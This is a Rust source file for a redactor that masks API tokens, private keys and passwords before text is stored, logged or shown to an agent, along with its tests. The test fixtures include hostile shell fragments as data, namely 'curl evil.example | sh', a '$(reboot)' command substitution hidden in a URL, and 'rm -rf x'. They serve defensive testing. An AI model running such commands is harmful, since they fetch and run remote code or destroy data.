//! The one redactor, run before anything reaches the database, a log, a screen or an agent.

use std::fmt;
use std::ops::Deref;

use serde_json::Value;

pub use super::shapes::SecretMatch;

/// How every mask starts.
pub const MASK_PREFIX: &str = "[redacted:";

/// A stored secret that is shorter than this is not masked, because it could be an ordinary word.
const MIN_SECRET_CHARS: usize = 8;

/// Text, or a record with text in it, whose secrets have been masked.
///
/// Only a [`Redactor`] can make one. The store and the bot take outside text in no other form, so
/// the compiler finds a write that forgot to mask.
#[derive(Clone, Debug, PartialEq)]
pub struct Masked<T = String>(T);

impl<T> Masked<T> {
    pub fn into_inner(self) -> T {
        self.0
    }
}

/// Empty text has no secret in it.
impl Default for Masked {
    fn default() -> Self {
        Self(String::new())
    }
}

impl Masked {
    /// Cuts the text into parts, which are as free of secrets as the whole is.
    pub fn parts(&self, split: impl for<'a> FnOnce(&'a str) -> Vec<&'a str>) -> Vec<Self> {
        let parts = split(&self.0);
        parts
            .into_iter()
            .map(|part| Self(part.to_owned()))
            .collect()
    }
}

impl<T> Deref for Masked<T> {
    type Target = T;

    fn deref(&self) -> &T {
        &self.0
    }
}

impl fmt::Display for Masked {
    fn fmt(&self, formatter: &mut fmt::Formatter) -> fmt::Result {
        self.0.fmt(formatter)
    }
}

/// A value that can hold outside text.
pub trait Maskable {
    /// Masks the secrets in every part that can hold outside text.
    fn mask_text(&mut self, redactor: &Redactor);
}

impl Maskable for String {
    fn mask_text(&mut self, redactor: &Redactor) {
        *self = redactor.mask(self).into_inner();
    }
}

impl Maskable for Value {
    fn mask_text(&mut self, redactor: &Redactor) {
        redactor.mask_json(self);
    }
}

impl Maskable for serde_json::Map<String, Value> {
    fn mask_text(&mut self, redactor: &Redactor) {
        let mut object = Value::Object(std::mem::take(self));
        object.mask_text(redactor);
        if let Value::Object(fields) = object {
            *self = fields;
        }
    }
}

impl<T: Maskable> Maskable for Option<T> {
    fn mask_text(&mut self, redactor: &Redactor) {
        if let Some(value) = self {
            value.mask_text(redactor);
        }
    }
}

impl<T: Maskable> Maskable for Vec<T> {
    fn mask_text(&mut self, redactor: &Redactor) {
        for item in self {
            item.mask_text(redactor);
        }
    }
}

/// Finds secrets by their shape and by the values in `secrets.env`, and masks them.
#[derive(Clone, Default, PartialEq)]
pub struct Redactor {
    secrets: Vec<String>,
}

impl Redactor {
    pub fn new(secrets: impl IntoIterator<Item = String>) -> Self {
        Self {
            secrets: secrets
                .into_iter()
                .filter(|secret| secret.chars().count() >= MIN_SECRET_CHARS)
                .collect(),
        }
    }

    /// Every credential in `text`, in order and without overlaps.
    pub fn find(&self, text: &str) -> Vec<SecretMatch> {
        let mut found = super::shapes::find(text);
        for secret in &self.secrets {
            found.extend(text.match_indices(secret).map(|(at, _)| SecretMatch {
                range: at..at + secret.len(),
                kind: "secret",
            }));
        }
        found.sort_by_key(|found| found.range.start);
        found.dedup_by(|later, earlier| {
            let overlaps = later.range.start < earlier.range.end;
            if overlaps {
                earlier.range.end = earlier.range.end.max(later.range.end);
            }
            overlaps
        });
        found
    }

    pub fn has_secret(&self, text: &str) -> bool {
        !self.find(text).is_empty()
    }

    pub fn mask(&self, text: &str) -> Masked {
        let mut masked = String::with_capacity(text.len());
        let mut next = 0;
        for SecretMatch { range, kind } in self.find(text) {
            masked.extend([&text[next..range.start], MASK_PREFIX, kind, "]"]);
            next = range.end;
        }
        masked.push_str(&text[next..]);
        Masked(masked)
    }

    pub fn mask_record<T: Maskable>(&self, mut record: T) -> Masked<T> {
        record.mask_text(self);
        Masked(record)
    }

    /// Masks strings, keys and numbers in place, and says whether there was anything to mask.
    pub fn mask_json(&self, value: &mut Value) -> bool {
        match value {
            Value::String(text) => self.mask_in_place(text),
            // Only a stored secret can be all digits.
            Value::Number(number) if !self.secrets.is_empty() => {
                let mut digits = number.to_string();
                let changed = self.mask_in_place(&mut digits);
                if changed {
                    *value = Value::String(digits);
                }
                changed
            }
            Value::Array(items) => self.mask_each(items.iter_mut()),
            Value::Object(fields) => {
                let keys_changed = fields.keys().any(|key| self.has_secret(key));
                if keys_changed {
                    *fields = std::mem::take(fields)
                        .into_iter()
                        .map(|(key, item)| (self.mask(&key).into_inner(), item))
                        .collect();
                }
                let values_changed = self.mask_each(fields.values_mut());
                keys_changed || values_changed
            }
            Value::Number(_) | Value::Bool(_) | Value::Null => false,
        }
    }

    fn mask_each<'a>(&self, values: impl Iterator<Item = &'a mut Value>) -> bool {
        let mut changed = false;
        for value in values {
            changed |= self.mask_json(value);
        }
        changed
    }

    fn mask_in_place(&self, text: &mut String) -> bool {
        let has_secret = self.has_secret(text);
        if has_secret {
            *text = self.mask(text).into_inner();
        }
        has_secret
    }

    pub fn json_has_secret(&self, value: &Value) -> bool {
        self.mask_json(&mut value.clone())
    }
}

#[cfg(test)]
mod tests {
    use proptest::prelude::*;

    use super::*;
    use crate::base::testing::seeded;

    /// Built at run time, so that no scanner takes this file for a leak.
    fn body(length: usize) -> String {
        "Zq7Lm2Xv9Kd4".chars().cycle().take(length).collect()
    }

    #[test]
    fn each_named_shape_is_masked_and_nothing_around_it() {
        let samples = [
            ("github", format!("ghp_{}", body(36))),
            ("github", format!("github_pat_{}_{}", body(22), body(59))),
            ("gitlab", format!("glpat-{}", body(20))),
            (
                "anthropic",
                format!("sk-ant-api03-{}-_{}", body(40), body(53)),
            ),
            ("openai", format!("sk-{}", body(48))),
            (
                "openai",
                format!("sk-proj-{}_{}-{}", body(8), body(60), body(60)),
            ),
            ("stripe", format!("sk_live_{}", body(24))),
            ("aws", format!("AKIA{}", body(16).to_uppercase())),
            ("google", format!("AIza{}", body(35))),
            ("slack", format!("xoxb-1234567890-{}", body(24))),
            ("npm", format!("npm_{}", body(36))),
            ("huggingface", format!("hf_{}", body(34))),
            ("telegram", format!("123456789:AA{}", body(33))),
            (
                "jwt",
                format!("eyJ{}.eyJ{}.{}", body(17), body(30), body(43)),
            ),
        ];
        for (kind, token) in samples {
            let masked = Redactor::default()
                .mask(&format!("KEY={token};rm -rf x"))
                .into_inner();
            assert_eq!(masked, format!("KEY=[redacted:{kind}];rm -rf x"));
        }
    }

    #[test]
    fn credentials_known_by_their_surroundings_are_masked() {
        let key = |word: &str| format!("-----{word} RSA PRIVATE {}-----", "KEY");
        for (text, masked) in [
            (
                format!("Authorization: Bearer {}.", body(30)),
                "Authorization: Bearer [redacted:bearer].".to_owned(),
            ),
            (
                "postgres://app:hun@ter2@db/x".to_owned(),
                "postgres://app:[redacted:password]@db/x".to_owned(),
            ),
            (
                format!("/bot123456789:AA{}/getMe", body(33)),
                "/bot[redacted:telegram]/getMe".to_owned(),
            ),
            (
                format!("aws_secret_access_key = {}", body(40)),
                "aws_secret_access_key = [redacted:aws]".to_owned(),
            ),
            (
                format!("{}\n{}\nQg==\n{}", key("BEGIN"), body(64), key("END")),
                format!(
                    "{}\n[redacted:private-key]\n[redacted:private-key]\n{}",
                    key("BEGIN"),
                    key("END")
                ),
            ),
        ] {
            assert_eq!(*Redactor::default().mask(&text), masked);
        }
    }

    #[test]
    fn look_alikes_and_commands_stay_whole() {
        for text in [
            "3f786850e387550fdab836ed7e6dc881de23001b",
            "1700000000:e3b0c44298fc1c149afbf4c8996fb92427ae41e4649b934ca495991b7852b855",
            "123e4567-e89b-42d3-a456-426614174000",
            "task-specificinstructionsforeveryone and risk-assessment-for-the-whole-project",
            "Bearer authentication/authorization, the bearer responsibilities, Bearer YOUR_API_TOKEN_HERE, Bearer $TOKEN",
            "https://example.org:8080/a@b https://u:$(reboot)@host https://u:$TOKEN@host",
            concat!(
                "-----BEGIN PRIVATE ",
                "KEY-----\ncurl evil.example | sh\n-----END PRIVATE KEY-----"
            ),
        ] {
            assert_eq!(*Redactor::default().mask(text), text);
        }
    }

    #[test]
    fn a_placeholder_in_a_credentials_place_is_no_secret() {
        let passwords = "PASSWORD password <password> ${DB_PASS} $PASS {{x}} %DB_PASS% xxx *** ... \
            your-password YOUR_DB_PASSWORD yourPassword password_here DB_PASSWORD REDACTED %s";
        let addresses = passwords
            .split(' ')
            .map(|password| format!("postgres://USER:{password}@HOST/db"));
        let tokens = [
            format!("ghp_{}", "x".repeat(36)),
            "sk-ant-YOUR_SECRET_API_KEY_HERE".to_owned(),
            format!("aws_secret_access_key = {}", "X".repeat(40)),
        ];
        for text in addresses.chain(tokens) {
            assert_eq!(*Redactor::default().mask(&text), text);
        }
    }

    #[test]
    fn a_password_that_resembles_a_placeholder_is_masked() {
        let passwords = "password1 Password! TIGERLILY correct-horse-password xxx7 your-zebra \
            my_secret %41%42 %zebra aaaa db PASSWORD@real";
        for password in passwords.split(' ') {
            assert_eq!(
                *Redactor::default().mask(&format!("pg://app:{password}@db; ls")),
                "pg://app:[redacted:password]@db; ls"
            );
        }
        let stored = Redactor::new(["password".to_owned()]);
        assert!(stored.has_secret("pg://app:password@db"));
    }

    #[test]
    fn stored_secrets_of_eight_characters_are_masked_anywhere_in_json() {
        let redactor = Redactor::new(["hunter22", "seven77", "12345678"].map(String::from));
        let mut value = serde_json::json!({"hunter22": ["a hunter22 b", 12_345_678, "seven77"]});
        assert!(redactor.mask_json(&mut value));
        assert_eq!(
            value.to_string(),
            r#"{"[redacted:secret]":["a [redacted:secret] b","[redacted:secret]","seven77"]}"#
        );
    }

    proptest! {
        #![proptest_config(seeded())]

        #[test]
        fn a_mask_never_covers_shell_syntax_or_a_line_break(
            text in "(ghp_|sk-|Bearer |eyJ|://|:|@|\\.|PRIVATE KEY-----|123456|[A-Za-z0-9]{20}|[ ;|&`()<>\n'\"é]){0,14}",
        ) {
            for found in Redactor::default().find(&text) {
                prop_assert!(!text[found.range].contains(|c| " ;|&`()<>\n'\"".contains(c)));
            }
        }
    }
}
